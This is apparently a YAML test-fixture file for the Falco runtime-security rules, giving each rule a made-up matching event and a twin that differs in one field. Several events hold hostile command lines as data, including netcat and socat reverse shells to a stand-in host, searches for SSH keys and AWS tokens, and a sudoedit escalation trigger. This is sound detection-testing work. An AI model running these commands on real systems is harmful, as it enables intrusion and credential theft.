# For each of Falco's 93 official rules, a made-up event that matches and a twin that differs in one fact.
# Load it after the three official files and placeholders.yaml.

# The stable file

- rule: Directory traversal monitored file read
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /etc/hostname, fd.typechar: f, evt.is_open_read: true, proc.name: cat, fd.nameraw: '../../etc/hostname', proc.pname: webapp}
    - name: asked for by its plain path
      match: false
      event: {evt.type: openat, fd.name: /etc/hostname, fd.typechar: f, evt.is_open_read: true, proc.name: cat, fd.nameraw: /etc/hostname, proc.pname: webapp}

- rule: Read sensitive file trusted after startup
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /etc/shadow, fd.typechar: f, evt.is_open_read: true, proc.name: nginx, proc.duration: 60000000000}
    - name: in its first second
      match: false
      event: {evt.type: openat, fd.name: /etc/shadow, fd.typechar: f, evt.is_open_read: true, proc.name: nginx, proc.duration: 900000000}

- rule: Read sensitive file untrusted
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /etc/shadow, fd.typechar: f, evt.is_open_read: true, proc.name: cat}
    - name: by passwd
      match: false
      event: {evt.type: openat, fd.name: /etc/shadow, fd.typechar: f, evt.is_open_read: true, proc.name: passwd}

- rule: Run shell untrusted
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: sh -c date, proc.aname: [nginx]}
    - name: under make
      match: false
      event: {evt.type: execve, proc.cmdline: sh -c date, proc.aname: [make]}

- rule: System user interactive
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: ls, user.name: daemon, proc.aname: [bash, sshd]}
    - name: a person's account
      match: false
      event: {evt.type: execve, proc.cmdline: ls, user.name: ada, proc.aname: [bash, sshd]}

- rule: Terminal shell in container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: bash, proc.tty: 34816, proc.pname: runc}
    - name: with no terminal
      match: false
      event: {evt.type: execve, proc.cmdline: bash, proc.tty: 0, proc.pname: runc}

- rule: Contact K8S API Server From Container
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '10.96.0.1', fd.sport: 443, fd.sip.name: kubernetes.default.svc.cluster.local}
    - name: another service
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '10.96.0.1', fd.sport: 443, fd.sip.name: shop.default.svc.cluster.local}

- rule: Netcat Remote Code Execution in Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: nc 203.0.113.7 9000 -e /bin/sh}
    - name: only a probe
      match: false
      event: {evt.type: execve, proc.cmdline: nc 203.0.113.7 9000 -z}

- rule: Search Private Keys or Passwords
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: find /home -name id_ed25519}
    - name: for another name
      match: false
      event: {evt.type: execve, proc.cmdline: find /home -name notes.txt}

- rule: Clear Log Activities
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /var/log/app.log, fd.typechar: f, evt.is_open_write: true, proc.name: tee, evt.arg.flags: 'O_TRUNC|O_WRONLY'}
    - name: appending
      match: false
      event: {evt.type: openat, fd.name: /var/log/app.log, fd.typechar: f, evt.is_open_write: true, proc.name: tee, evt.arg.flags: 'O_APPEND|O_WRONLY'}

- rule: Remove Bulk Data from Disk
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: shred notes.txt}
    - name: by rm
      match: false
      event: {evt.type: execve, proc.cmdline: rm notes.txt}

- rule: Create Symlink Over Sensitive Files
  examples:
    - match: true
      event: {evt.type: symlinkat, evt.arg.target: /etc/sudoers}
    - name: to an ordinary file
      match: false
      event: {evt.type: symlinkat, evt.arg.target: /etc/hostname}

- rule: Create Hardlink Over Sensitive Files
  examples:
    - match: true
      event: {evt.type: linkat, evt.arg.oldpath: /etc/shadow}
    - name: to an ordinary file
      match: false
      event: {evt.type: linkat, evt.arg.oldpath: /etc/hostname}

- rule: Packet socket created in container
  examples:
    - match: true
      event: {evt.type: socket, evt.arg.domain: AF_PACKET, proc.name: sniff}
    - name: an internet socket
      match: false
      event: {evt.type: socket, evt.arg.domain: AF_INET, proc.name: sniff}

- rule: Redirect STDOUT/STDIN to Network Connection in Container
  examples:
    - match: true
      event: {evt.type: dup2, evt.rawres: 1, fd.type: ipv4}
    - name: onto a spare descriptor
      match: false
      event: {evt.type: dup2, evt.rawres: 7, fd.type: ipv4}

- rule: Linux Kernel Module Injection Detected
  examples:
    - match: true
      event: {evt.type: finit_module, thread.cap_effective: CAP_CHOWN CAP_SYS_MODULE}
    - name: without the capability
      match: false
      event: {evt.type: finit_module, thread.cap_effective: CAP_CHOWN}

- rule: Debugfs Launched in Privileged Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: debugfs /dev/vda1, container.privileged: true}
    - name: unprivileged
      match: false
      event: {evt.type: execve, proc.cmdline: debugfs /dev/vda1, container.privileged: false}

- rule: Detect release_agent File Container Escapes
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /mnt/group/release_agent, fd.typechar: f, evt.is_open_write: true, proc.name: tee, user.uid: 0, thread.cap_effective: CAP_SYS_ADMIN}
    - name: without the capability
      match: false
      event: {evt.type: openat, fd.name: /mnt/group/release_agent, fd.typechar: f, evt.is_open_write: true, proc.name: tee, user.uid: 0, thread.cap_effective: CAP_CHOWN}

- rule: PTRACE attached to process
  examples:
    - match: true
      event: {evt.type: ptrace, evt.arg.request: PTRACE_SEIZE, proc.name: inject}
    - name: letting go
      match: false
      event: {evt.type: ptrace, evt.arg.request: PTRACE_DETACH, proc.name: inject}

- rule: PTRACE anti-debug attempt
  examples:
    - match: true
      event: {evt.type: ptrace, evt.arg.request: PTRACE_TRACEME, proc.name: packed}
    - name: another request
      match: false
      event: {evt.type: ptrace, evt.arg.request: PTRACE_CONT, proc.name: packed}

- rule: Find AWS Credentials
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: grep -r aws_session_token /srv}
    - name: for another setting
      match: false
      event: {evt.type: execve, proc.cmdline: grep -r aws_region /srv}

- rule: Execution from /dev/shm
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: tool, proc.exe: /dev/shm/tool}
    - name: from a disk
      match: false
      event: {evt.type: execve, proc.cmdline: tool, proc.exe: /opt/tool}

- rule: Drop and execute new binary in container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: tool, proc.is_exe_upper_layer: true}
    - name: part of the image
      match: false
      event: {evt.type: execve, proc.cmdline: tool, proc.is_exe_upper_layer: false}

- rule: Disallowed SSH Connection Non Standard Port
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 8443, fd.l4proto: tcp, proc.exe: ssh}
    - name: to its usual port
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 22, fd.l4proto: tcp, proc.exe: ssh}

- rule: Fileless execution via memfd_create
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: tool, proc.is_exe_from_memfd: true}
    - name: from a file
      match: false
      event: {evt.type: execve, proc.cmdline: tool, proc.is_exe_from_memfd: false}

# The incubating file

- rule: Modify Shell Configuration File
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /home/ada/.zshrc, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: another file of the home
      match: false
      event: {evt.type: openat, fd.name: /home/ada/.vimrc, fd.typechar: f, evt.is_open_write: true, proc.name: tee}

- rule: Schedule Cron Jobs
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /etc/cron.d/job, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: elsewhere in /etc
      match: false
      event: {evt.type: openat, fd.name: /etc/default/job, fd.typechar: f, evt.is_open_write: true, proc.name: tee}

- rule: Read ssh information
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /home/ada/.ssh/config, fd.typechar: f, evt.is_open_read: true, proc.name: cat}
    - name: by ssh
      match: false
      event: {evt.type: openat, fd.name: /home/ada/.ssh/config, fd.typechar: f, evt.is_open_read: true, proc.name: ssh}

- rule: DB program spawned process
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: id, proc.pname: postgres}
    - name: a worker of its own
      match: false
      event: {evt.type: execve, proc.cmdline: postgres, proc.pname: postgres}

- rule: Change thread namespace
  examples:
    - match: true
      event: {evt.type: setns, proc.name: hop}
    - name: by a runtime
      match: false
      event: {evt.type: setns, proc.name: crio}

- rule: Change namespace privileges via unshare
  examples:
    - match: true
      event: {evt.type: unshare, thread.cap_permitted: CAP_CHOWN}
    - name: already privileged
      match: false
      event: {evt.type: unshare, thread.cap_permitted: CAP_CHOWN CAP_SYS_ADMIN}

- rule: Launch Privileged Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, container.privileged: true}
    - name: unprivileged
      match: false
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, container.privileged: false}

- rule: Launch Excessively Capable Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, thread.cap_permitted: CAP_CHOWN CAP_SYS_BOOT}
    - name: with a modest capability
      match: false
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, thread.cap_permitted: CAP_CHOWN}

- rule: System procs network activity
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 80, fd.sockfamily: ip, proc.name: bash}
    - name: by a network client
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 80, fd.sockfamily: ip, proc.name: curl}

- rule: Program run with disallowed http proxy env
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: curl example.org, proc.env: 'HOME=/root http_proxy=proxy.example'}
    - name: with no proxy
      match: false
      event: {evt.type: execve, proc.cmdline: curl example.org, proc.env: 'HOME=/root'}

- rule: Unexpected UDP Traffic
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 7777, fd.l4proto: udp}
    - name: a name lookup
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 53, fd.l4proto: udp}

- rule: Non sudo setuid
  examples:
    - match: true
      event: {evt.type: setuid, user.name: ada, user.uid: 1000, evt.arg.uid: root, proc.name: climb}
    - name: by sudo
      match: false
      event: {evt.type: setuid, user.name: ada, user.uid: 1000, evt.arg.uid: root, proc.name: sudo}

- rule: User mgmt binaries
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: useradd eve, container.id: host, proc.pname: bash}
    - name: only showing the defaults
      match: false
      event: {evt.type: execve, proc.cmdline: useradd -D, container.id: host, proc.pname: bash}

- rule: Create files below dev
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /dev/stash, fd.typechar: f, evt.is_open_write: true, proc.name: tee, evt.arg.flags: 'O_CREAT|O_WRONLY'}
    - name: the null device
      match: false
      event: {evt.type: openat, fd.name: /dev/null, fd.typechar: f, evt.is_open_write: true, proc.name: tee, evt.arg.flags: 'O_CREAT|O_WRONLY'}

- rule: Contact EC2 Instance Metadata Service From Container
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '169.254.169.254', fd.sport: 80}
    - name: another address
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 80}

- rule: Contact cloud metadata service from container
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '169.254.169.254', fd.sport: 80, k8s.ns.name: shop}
    - name: from the cluster's own namespace
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '169.254.169.254', fd.sport: 80, k8s.ns.name: kube-system}

- rule: Launch Package Management Process in Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: dpkg -i tool.deb, user.name: root, proc.pname: bash}
    - name: as a step of another installer
      match: false
      event: {evt.type: execve, proc.cmdline: dpkg -i tool.deb, user.name: root, proc.pname: apt}

- rule: Launch Suspicious Network Tool in Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: nmap 203.0.113.7}
    - name: on the host
      match: false
      event: {evt.type: execve, proc.cmdline: nmap 203.0.113.7, container.id: host}

- rule: Launch Suspicious Network Tool on Host
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: nmap 203.0.113.7, container.id: host}
    - name: in a container
      match: false
      event: {evt.type: execve, proc.cmdline: nmap 203.0.113.7, container.id: '0123456789ab'}

- rule: Delete or rename shell history
  examples:
    - match: true
      event: {evt.type: unlinkat, evt.arg.name: /home/ada/.bash_history, proc.name: rm}
    - name: another file
      match: false
      event: {evt.type: unlinkat, evt.arg.name: /home/ada/.lesshst, proc.name: rm}

- rule: Set Setuid or Setgid bit
  examples:
    - match: true
      event: {evt.type: fchmodat, evt.arg.mode: 'S_IXUSR|S_IRUSR|S_ISUID', proc.name: chmod}
    - name: plain permissions
      match: false
      event: {evt.type: fchmodat, evt.arg.mode: 'S_IXUSR|S_IRUSR', proc.name: chmod}

- rule: Launch Remote File Copy Tools in Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: rsync -a src dst}
    - name: by cp
      match: false
      event: {evt.type: execve, proc.cmdline: cp -a src dst}

- rule: Network Connection outside Local Subnet
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 443, fd.rnet: '203.0.113.7', k8s.ns.name: fenced}
    - name: from a namespace that may
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 443, fd.rnet: '203.0.113.7', k8s.ns.name: shop}

- rule: Mount Launched in Privileged Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: mount /dev/vda1 /mnt, container.privileged: true}
    - name: only listing
      match: false
      event: {evt.type: execve, proc.cmdline: mount -l, container.privileged: true}

- rule: Launch Ingress Remote File Copy Tools in Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: curl -o page example.org}
    - name: saving nothing
      match: false
      event: {evt.type: execve, proc.cmdline: curl example.org}

- rule: Read environment variable from /proc files
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /proc/1/environ, fd.typechar: f, evt.is_open_read: true, proc.name: cat}
    - name: its status
      match: false
      event: {evt.type: openat, fd.name: /proc/1/status, fd.typechar: f, evt.is_open_read: true, proc.name: cat}

- rule: Exfiltrating Artifacts via Kubernetes Control Plane
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /srv/orders.db, fd.typechar: f, evt.is_open_read: true, proc.name: tar, proc.pname: runc, proc.tty: 0}
    - name: under a script
      match: false
      event: {evt.type: openat, fd.name: /srv/orders.db, fd.typechar: f, evt.is_open_read: true, proc.name: tar, proc.pname: sh, proc.tty: 0}

- rule: Adding ssh keys to authorized_keys
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /home/ada/.ssh/authorized_keys, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: the known hosts
      match: false
      event: {evt.type: openat, fd.name: /home/ada/.ssh/known_hosts, fd.typechar: f, evt.is_open_write: true, proc.name: tee}

- rule: Potential Local Privilege Escalation via Environment Variables Misuse
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: su, proc.env: 'LANG=C GLIBC_TUNABLES=x'}
    - name: without the variable
      match: false
      event: {evt.type: execve, proc.cmdline: su, proc.env: 'LANG=C'}

- rule: Backdoored library loaded into SSHD (CVE-2024-3094)
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /usr/lib/liblzma.so.5.6.1, fd.typechar: f, evt.is_open_read: true, proc.name: sshd}
    - name: a sound version
      match: false
      event: {evt.type: openat, fd.name: /usr/lib/liblzma.so.5.4.1, fd.typechar: f, evt.is_open_read: true, proc.name: sshd}

- rule: BPF Program Not Profiled
  examples:
    - match: true
      event: {evt.type: bpf, evt.arg.cmd: BPF_PROG_LOAD, proc.name: spy}
    - name: making a map
      match: false
      event: {evt.type: bpf, evt.arg.cmd: BPF_MAP_CREATE, proc.name: spy}

# The sandbox file

- rule: Unexpected inbound connection source
  examples:
    - match: true
      event: {evt.type: accept4, fd.typechar: '4', fd.sip: '192.0.2.1', fd.sport: 8000, fd.cip: '203.0.113.7'}
    - name: from an allowed network
      match: false
      event: {evt.type: accept4, fd.typechar: '4', fd.sip: '192.0.2.1', fd.sport: 8000, fd.cip: '10.1.2.3'}

- rule: Read Shell Configuration File
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /home/ada/.bashrc, fd.typechar: f, evt.is_open_read: true, proc.name: cat}
    - name: by the shell
      match: false
      event: {evt.type: openat, fd.name: /home/ada/.bashrc, fd.typechar: f, evt.is_open_read: true, proc.name: bash}

- rule: Update Package Repository
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /etc/apt/sources.list.d/extra.list, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: by the package manager
      match: false
      event: {evt.type: openat, fd.name: /etc/apt/sources.list.d/extra.list, fd.typechar: f, evt.is_open_write: true, proc.name: apt}

- rule: Write below binary dir
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /usr/bin/tool, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: by the package manager
      match: false
      event: {evt.type: openat, fd.name: /usr/bin/tool, fd.typechar: f, evt.is_open_write: true, proc.name: dpkg}

- rule: Write below monitored dir
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /boot/initrd.img, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: in a scratch folder
      match: false
      event: {evt.type: openat, fd.name: /tmp/initrd.img, fd.typechar: f, evt.is_open_write: true, proc.name: tee}

- rule: Write below etc
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /etc/issue, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: by the package manager
      match: false
      event: {evt.type: openat, fd.name: /etc/issue, fd.typechar: f, evt.is_open_write: true, proc.name: dpkg}

- rule: Write below root
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /root/notes.txt, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: in a user's home
      match: false
      event: {evt.type: openat, fd.name: /home/ada/notes.txt, fd.typechar: f, evt.is_open_write: true, proc.name: tee}

- rule: Write below rpm database
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /var/lib/rpm/Packages, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: by rpm
      match: false
      event: {evt.type: openat, fd.name: /var/lib/rpm/Packages, fd.typechar: f, evt.is_open_write: true, proc.name: rpm}

- rule: Modify binary dirs
  examples:
    - match: true
      event: {evt.type: unlinkat, evt.arg.name: /usr/bin/tool, proc.name: rm}
    - name: in a scratch folder
      match: false
      event: {evt.type: unlinkat, evt.arg.name: /tmp/tool, proc.name: rm}

- rule: Mkdir binary dirs
  examples:
    - match: true
      event: {evt.type: mkdir, evt.arg.path: /usr/sbin/stash, proc.name: mkdir}
    - name: in a scratch folder
      match: false
      event: {evt.type: mkdir, evt.arg.path: /tmp/stash, proc.name: mkdir}

- rule: Launch Sensitive Mount Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, container.image.repository: example/app, 'container.mount.dest[/var/run/docker.sock]': /run/docker.sock}
    - name: of a trusted image
      match: false
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, container.image.repository: falcosecurity/falco, 'container.mount.dest[/var/run/docker.sock]': /run/docker.sock}

- rule: Launch Disallowed Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, container.name: stray}
    - name: an approved one
      match: false
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, container.name: approved-app}

- rule: Interpreted procs inbound network activity
  examples:
    - match: true
      event: {evt.type: accept4, fd.typechar: '4', fd.sip: '192.0.2.1', fd.sport: 8000, fd.cip: '203.0.113.7', proc.name: perl}
    - name: a compiled server
      match: false
      event: {evt.type: accept4, fd.typechar: '4', fd.sip: '192.0.2.1', fd.sport: 8000, fd.cip: '203.0.113.7', proc.name: nginx}

- rule: Interpreted procs outbound network activity
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 443, proc.name: node}
    - name: to a private network
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '192.168.1.5', fd.sport: 443, proc.name: node}

- rule: Unexpected K8s NodePort Connection
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 30000}
    - name: just below the range
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 29999}

- rule: Create Hidden Files or Directories
  examples:
    - match: true
      event: {evt.type: mkdir, evt.arg.path: /tmp/.stash, proc.name: mkdir}
    - name: a visible one
      match: false
      event: {evt.type: mkdir, evt.arg.path: /tmp/stash, proc.name: mkdir}

- rule: Detect outbound connections to common miner pool ports
  examples:
    - match: true
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 3333, fd.sip.name: asia1.ethpool.org}
    - name: to a host that is no pool
      match: false
      event: {evt.type: connect, fd.typechar: '4', fd.sip: '203.0.113.7', fd.sport: 3333, fd.sip.name: example.org}

- rule: Detect crypto miners using the Stratum protocol
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: 'worker -o stratum+ssl://pool.example'}
    - name: another scheme
      match: false
      event: {evt.type: execve, proc.cmdline: 'worker -o https://pool.example'}

- rule: Kubernetes Client Tool Launched in Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: kubectl get pods}
    - name: on the host
      match: false
      event: {evt.type: execve, proc.cmdline: kubectl get pods, container.id: host}

- rule: Container Drift Detected (chmod)
  examples:
    - match: true
      event: {evt.type: fchmodat, evt.arg.mode: 'S_IXUSR|S_IRUSR', evt.rawres: 0}
    - name: which fails
      match: false
      event: {evt.type: fchmodat, evt.arg.mode: 'S_IXUSR|S_IRUSR', evt.rawres: -1}

- rule: Container Drift Detected (open+create)
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /srv/tool, fd.typechar: f, evt.is_open_write: true, proc.name: tee, evt.is_open_exec: true}
    - name: not executable
      match: false
      event: {evt.type: openat, fd.name: /srv/tool, fd.typechar: f, evt.is_open_write: true, proc.name: tee, evt.is_open_exec: false}

- rule: Container Run as Root User
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, user.uid: 0}
    - name: as another user
      match: false
      event: {evt.type: execve, proc.cmdline: app, proc.vpid: 1, user.uid: 1000}

- rule: Sudo Potential Privilege Escalation
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: 'sudoedit -s x\', user.loginuid: 1000}
    - name: with no backslash
      match: false
      event: {evt.type: execve, proc.cmdline: sudoedit -s x, user.loginuid: 1000}

- rule: Unprivileged Delegation of Page Faults Handling to a Userspace Process
  examples:
    - match: true
      event: {evt.type: userfaultfd, user.uid: 1000, proc.name: race}
    - name: by root
      match: false
      event: {evt.type: userfaultfd, user.uid: 0, proc.name: race}

- rule: Polkit Local Privilege Escalation Vulnerability (CVE-2021-4034)
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: pkexec, user.loginuid: 1000}
    - name: with an argument
      match: false
      event: {evt.type: execve, proc.cmdline: pkexec id, user.loginuid: 1000}

# YAML text cannot hold the bytes that start a class file, so tests/unit/rules_examples.c makes the matching event.
- rule: Java Process Class File Download
  examples:
    - name: a page of text
      match: false
      event: {evt.type: recvfrom, fd.type: ipv4, proc.exe: java, evt.buffer: hello}

- rule: Modify Container Entrypoint
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /proc/self/exe, fd.typechar: f, evt.is_open_write: true, proc.name: tee}
    - name: by the runtime
      match: false
      event: {evt.type: openat, fd.name: /proc/self/exe, fd.typechar: f, evt.is_open_write: true, proc.name: dockerd}

- rule: Decoding Payload in Container
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: base64 --decode blob}
    - name: encoding
      match: false
      event: {evt.type: execve, proc.cmdline: base64 blob}

- rule: Basic Interactive Reconnaissance
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: whoami, proc.tty: 34816, proc.is_vpgid_leader: true}
    - name: as a step of a script
      match: false
      event: {evt.type: execve, proc.cmdline: whoami, proc.tty: 34816, proc.is_vpgid_leader: false}

- rule: Netcat/Socat Remote Code Execution on Host
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: 'socat TCP:203.0.113.7:9000 EXEC:sh', container.id: host}
    - name: relaying its input
      match: false
      event: {evt.type: execve, proc.cmdline: 'socat TCP:203.0.113.7:9000 STDIN', container.id: host}

- rule: Network Tool Executed During NPM Package Install
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: nc 203.0.113.7 9000, proc.aname: [sh, npm]}
    - name: under make
      match: false
      event: {evt.type: execve, proc.cmdline: nc 203.0.113.7 9000, proc.aname: [sh, make]}

- rule: Known Cryptominer Process Executed
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: xmrig}
    - name: another program
      match: false
      event: {evt.type: execve, proc.cmdline: xmllint}

- rule: Web Server Spawned Shell
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: sh -c id, proc.aname: [apache2]}
    - name: a health check
      match: false
      event: {evt.type: execve, proc.cmdline: sh -c healthcheck, proc.aname: [apache2]}

- rule: Web Server Spawned Suspicious Child Process
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: wget example.org, proc.aname: [sh, nginx]}
    - name: under cron
      match: false
      event: {evt.type: execve, proc.cmdline: wget example.org, proc.aname: [sh, cron]}

- rule: Reverse Shell from Web Server
  examples:
    - match: true
      event: {evt.type: execve, proc.cmdline: bash -i, proc.aname: [nginx]}
    - name: not interactive
      match: false
      event: {evt.type: execve, proc.cmdline: bash report.sh, proc.aname: [nginx]}

- rule: Privileged Container Device Access
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /dev/nvme0n1, fd.typechar: f, evt.is_open_read: true, proc.name: cat}
    - name: a harmless device
      match: false
      event: {evt.type: openat, fd.name: /dev/zero, fd.typechar: f, evt.is_open_read: true, proc.name: cat}

- rule: Container Access to Host Sensitive Paths
  examples:
    - match: true
      event: {evt.type: openat, fd.name: /host/etc/hostname, fd.typechar: f, evt.is_open_read: true, proc.name: cat}
    - name: its own file
      match: false
      event: {evt.type: openat, fd.name: /etc/hostname, fd.typechar: f, evt.is_open_read: true, proc.name: cat}
